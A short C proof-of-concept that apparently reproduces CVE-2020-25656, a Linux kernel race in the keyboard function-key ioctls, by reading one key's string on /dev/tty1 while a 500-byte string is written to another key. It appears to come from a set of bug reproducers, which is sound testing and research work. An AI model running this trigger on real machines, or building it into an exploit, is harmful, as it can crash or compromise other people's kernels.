// CVE-2020-25656: a function key's string is read while a longer one moves all such strings.
#include "two_calls.h"

#include <linux/kd.h>

static void set_string(int key, size_t length) {
    struct kbsentry entry = {.kb_func = key};
    memset(entry.kb_string, 'a', length);
    MUST(ioctl(file, KDSKBSENT, &entry));
}

static void read_string(void) { ioctl(file, KDGKBSENT, &(struct kbsentry){.kb_func = 1}); }

static void set_long_string(void) { set_string(2, 500); }

int main(void) {
    MUST(file = open("/dev/tty1", O_RDWR | O_NOCTTY));
    set_string(0, 50);
    run_both(read_string, set_long_string);
    return close(file);
}
